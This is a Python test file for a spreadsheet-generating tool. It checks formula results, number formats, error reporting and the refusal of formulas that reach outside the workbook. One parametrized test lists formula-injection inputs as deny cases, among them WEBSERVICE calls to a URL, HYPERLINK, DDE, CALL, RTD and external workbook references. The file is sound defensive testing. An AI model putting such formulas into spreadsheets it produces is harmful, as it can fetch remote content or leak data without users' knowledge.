"""Formulas carry their values, say what is wrong with them, and stay inside the workbook."""

import subprocess
import zipfile
from datetime import datetime

import openpyxl
import pytest

from amanu.core.errors import ToolError
from amanu.safety.workspace import Workspace
from amanu.tools.writing.make import make
from amanu.tools.writing.xlsx import engine

DATA = """
## Q1 Sales
| Item | Units | Price | Day | Share |
|-|-|-|-|-|
| Tea | 3 | $2.50 | 2025-01-31 | 10% |
| Rice | 10 | $1.25 | 2025-02-10 | 25% |
| 茶 | 7 | $4.00 | 2025-03-15 | 65% |
"""


@pytest.fixture
def compute(work, home, tmp_path):
    """Puts cells in column A of a sheet before the data, from A2. `@@` names the data's sheet."""

    def write(*cells):
        rows = "".join(f"| {cell} |\n".replace("@@", "'Q1 Sales'!") for cell in cells)
        content = f"## Sums\n|Value|\n|-|\n{rows}{DATA}"
        written = make(content, ".xlsx", work / "a.xlsx", Workspace(work, home), tmp_path)
        (work / "a.xlsx").write_bytes(written.data)
        sheet = openpyxl.load_workbook(work / "a.xlsx", data_only=True)["Sums"]
        return sheet["A"][1:], "\n".join(written.remarks)

    return write


def stored(work):
    with zipfile.ZipFile(work / "a.xlsx") as file:
        return file.read("xl/worksheets/sheet1.xml").decode()


MONEY = '"$"#,##0.00'
# Those that LibreOffice 7 has too.
CLASSIC = [
    ("=SUM(@@B2:B4)", 20, "General"),
    ("=A2*2*3", 120, "General"),
    ("**=SUM(@@C:C)**", 7.75, MONEY),
    ("=sum(q1 sales!b2:b3)", 13, "General"),
    ("=ROUND（@@C2\\*@@$B$2；1）", 7.5, MONEY),
    ("=SUM(@@B2:B4*@@C2:C4)", 48, MONEY),
    ("=SUMPRODUCT((@@B2:B4>5)*@@C2:C4)", 5.25, MONEY),
    ("=MAX(IF(@@B2:B4<10,@@B2:B4))", 7, "General"),
    ("=SUM(COUNTIF(@@A2:A4,@@A2:A4))", 3, "General"),
    ("=AVERAGE(@@B2:B4)", 20 / 3, "#,##0.00"),
    ('=SUMIFS(@@C2:C4,@@D2:D4,">="&DATE(2025,2,1))', 5.25, MONEY),
    ('=VLOOKUP("茶",@@A2:C4,3,FALSE)', 4, MONEY),
    ('=INDEX(@@E2:E4,MATCH("rice",@@A2:A4,0))', 0.25, "0%"),
    ("=COUNT(@@C2:C4)", 3, "General"),
    ("=@@D2+30", datetime(2025, 3, 2), "yyyy-mm-dd"),
    ("=EDATE(@@D2,1)", datetime(2025, 2, 28), "yyyy-mm-dd"),
    ("=@@D3-@@D2", 10, "General"),
    ('=TEXTJOIN("\\|",TRUE,@@A2:A4)&"!"', "Tea|Rice|茶!", "General"),
    ('=IFS(A2>50,"high",TRUE,"<b>low</b>")', "<b>low</b>", "General"),
    ('="WEBSERVICE("&TEXT(@@E4,"0.0%")', "WEBSERVICE(65.0%", "General"),
    ("=A2>10", True, "General"),
    ("=STDEV.P(1,3)", 1, "General"),
    ("=-2^2+ROUND(2.5,0)+MOD(-1,3)", 9, "General"),
    ("=ROWS(A$2:A25)", 24, "General"),
    ('=INDIRECT("A2")', 20, "General"),
    # The engine gets these wrong unless they are rewritten for it.
    ("=SUMPRODUCT((MONTH(@@D2:D4)={2,3})*@@B2:B4)", 17, "General"),
    ("=SUMPRODUCT(--(LEN(@@A2:A4)=MAX(LEN(@@A2:A4))))", 1, "General"),
    ('=SUM(SUMIF(@@A2:A4,{"Tea","Rice"},@@B2:B4))', 13, "General"),
    ('=COUNTIF(@@E2:E4,">20%")', 2, "General"),
    ('=IF(0.1+0.2=0.3,0.1+0.2&"")', "0.3", "General"),
    ('=ISNA(#N/A)+ISNA("#N/A")', 1, "General"),
    ("=IFERROR(1/0,-1)", -1, "General"),
]


def test_formulas_carry_their_values_and_their_units(compute):
    cells, remarks = compute(*(formula for formula, *_ in CLASSIC))
    for cell, (formula, value, shown) in zip(cells, CLASSIC, strict=True):
        wanted = pytest.approx(value) if isinstance(value, float) else value
        assert (cell.value, cell.number_format) == (wanted, shown), formula
    assert remarks == "Computed, for example: Sums!A33 = -1."


def test_libreoffice_computes_the_same(compute, program, work, tmp_path):
    office = program("soffice", "libreoffice")
    cells, _ = compute(*(formula for formula, *_ in CLASSIC))
    openpyxl.load_workbook(work / "a.xlsx").save(work / "bare.xlsx")  # this drops the values
    profile = f"-env:UserInstallation={(tmp_path / 'office').as_uri()}"
    convert = ["--headless", "--convert-to", "xlsx", "--outdir", "again", "bare.xlsx"]
    subprocess.run([office, profile, *convert], check=True)
    again = openpyxl.load_workbook(work / "again/bare.xlsx", data_only=True)["Sums"]["A"][1:]
    ours = [pytest.approx(c.value) if isinstance(c.value, float) else c.value for c in cells]
    assert [cell.value for cell in again] == ours


def test_newer_functions_are_stored_as_excel_spells_them(compute, work):
    cells, remarks = compute(
        '=xlookup("Tea",@@A2:A4,@@B2:B4)',
        "=_xlfn.LET(x,2,x*MAXIFS(@@B2:B4,@@B2:B4,3))",
        "=SUM(A5#)",
        "=SORT(@@B2:B4)",
    )
    assert [cell.value for cell in cells] == [3, 6, 20, 3, 7, 10]
    for spelling in (
        '>_xlfn.XLOOKUP("Tea"',
        ">_xlfn.LET(_xlpm.x,2,_xlpm.x*_xlfn.MAXIFS(",
        ">SUM(_xlfn.ANCHORARRAY(A5))",
        'ref="A5:A7">_xlfn._xlws.SORT(',
    ):
        assert spelling in stored(work)
    assert "Excel 2019 and older lack" in remarks


def test_each_problem_is_reported_by_its_cell(compute, monkeypatch):
    monkeypatch.setattr("amanu.tools.writing.remarks._MAX_LISTED", 20)
    problems = [
        ("=1/0", "#DIV/0!", "gives #DIV/0!"),
        ("=SEQUENCE(3)", "#VALUE!", "gives #SPILL!"),
        ("=A5", None, "is circular"),
        ("=A4", None, "is circular"),
        ("=SUM(A2:A6)", None, "is circular"),
        ("=IFERROR(MDETERM({1,2;3,4}),0)", None, "MDETERM cannot be computed here"),
        ("=A7+1", None, "a cell that it uses, cannot be computed"),
        ("=SUMM(A2)", "=SUMM(A2)", "kept as text: there is no function SUMM"),
        ("=SUM(A2", "=SUM(A2", "kept as text: Unmatched"),
        ("=ROUND(A2)", "=ROUND(A2)", "ROUND takes 2 arguments, not 1"),
        ("=SUM(LEN(UNIQUE(@@A2:A4)))", None, "LEN over a range cannot be computed"),
        ("=1,200*2", "=1,200*2", "there is a stray ','"),
        ("=Sales[Units]", "=Sales[Units]", "is not an address"),
    ]
    cells, remarks = compute(*(formula for formula, *_ in problems))
    assert [cell.value for cell in cells] == [value for _, value, _ in problems]
    for cell, (*_, said) in zip(cells, problems, strict=True):
        lines = remarks.split("\n")
        assert said in next(line for line in lines if line.startswith(f"Sums!{cell.coordinate} "))


def test_a_result_that_xml_cannot_hold_does_not_damage_the_file(compute):
    cells, _ = compute('="a"&CHAR(1)&CHAR(10)&"b"')
    assert cells[0].value == "a\nb"


def test_a_total_that_passes_over_text_is_reported(compute):
    cells, remarks = compute("5", "1.234,50", "n/a", "=SUM(A2:A4)")
    assert cells[-1].value == 5
    assert "Sums!A3 `1.234,50` is text, so Sums!A5 leaves it out" in remarks
    assert "A4 `" not in remarks


def test_only_what_was_written_as_a_formula_is_one(compute, work):
    link = '=HYPERLINK("x")'
    typed = ["'=A1*B1*C1", "\\=1+1", "`=1+1`", "&#61;1+1", f"'{link}", "**'=2**", "+1", "-x", "@a"]
    cells, remarks = compute(*typed)
    shown = ["=A1*B1*C1", "=1+1", "=1+1", "=1+1", link, "=2", "+1", "-x", "@a"]
    assert [cell.value for cell in cells] == shown
    assert all(cell.data_type == "s" and cell.quotePrefix for cell in cells)
    assert "<f" not in stored(work)
    assert "in backticks, `=…` is text" in remarks


@pytest.mark.parametrize(
    "formula",
    [
        '=WEBSERVICE("https://a.example/"&A3)',
        '=1+_xlfn.webservice ("x")',
        '=COM.MICROSOFT.WEBSERVICE("x")',
        '=ＷＥＢＳＥＲＶＩＣＥ（"x"）',
        '{=WEBSERVICE("x")}',
        '**=IF(1,HyperLink("https://a.example"))**',
        '=@IMAGE("x")',
        '=_xlpm.WEBSERVICE("x")',
        "=MAP(A3:A4,WEBSERVICE)",
        "=MAP(A3:A4,_xleta.IMAGE)",
        '=RTD("a",,"b")',
        '=CALL("a","b")',
        '=REGISTER.ID("a","b")',
        '=DDE("a","b","c")',
        '=IMPORTXML("a","b")',
        '=_xll.Fetch("a")',
        '=CELL("filename")',
        "=app\\|'topic'!A0",
        "=app\\|Sums!A1",
        "=[other.xlsx]Sums!A1",
        "=[1]Sums!A1",
        "=SUM('/data/[other.xlsx]Sums'!A1:A2)",
        "=other.xlsx!Total",
        "=Missing!A1",
        "='A1:Sums'!A1",
        "='file:///other.ods'#$Sums.A1",
        '=INDIRECT("[other.xlsx]Sums!A1")',
        '=INDIRECT("other.xlsx!A1")',
        '=INDIRECT("A"&A3)',
        "=INDIRECT(A3)",
    ],
)
def test_a_formula_that_reaches_outside_is_refused(compute, formula):
    with pytest.raises(ToolError, match=r"(?s)may not reach outside.*Sums!A2 .*`'=`"):
        compute(formula)


def test_a_refusal_leaves_the_old_file(use_tool, work):
    (work / "a.xlsx").write_bytes(b"old")
    call = use_tool("generate_document", path="a.xlsx", content="|a|\n|-|\n|=[1]Sheet1!A1|")
    assert "Nothing was written" in call.error
    assert (work / "a.xlsx").read_bytes() == b"old"


@pytest.mark.parametrize(("limit", "value"), [("MAX_SECONDS", 0.1), ("MAX_MEMORY", 30_000_000)])
def test_formulas_are_stopped_at_each_limit(compute, monkeypatch, limit, value):
    monkeypatch.setattr(engine, "MAX_SECONDS", 10_000)
    monkeypatch.setattr(engine, limit, value)
    with pytest.raises(ToolError, match="could not be computed within the limits"):
        compute(*(f"=SUM(SEQUENCE(1000,1000,{n}))" for n in range(300)))


def test_deeply_nested_calls_over_ranges_are_computed(compute):
    cells, _ = compute("=" + "MAX(LEN(@@A2:A4&" * 20 + "1" + "))" * 20)
    assert cells[0].value == len("Rice5")


def test_results_of_great_size_are_refused(compute):
    with pytest.raises(ToolError, match="results pass the limit"):
        compute(*['=REPT("x",32000)'] * 200)
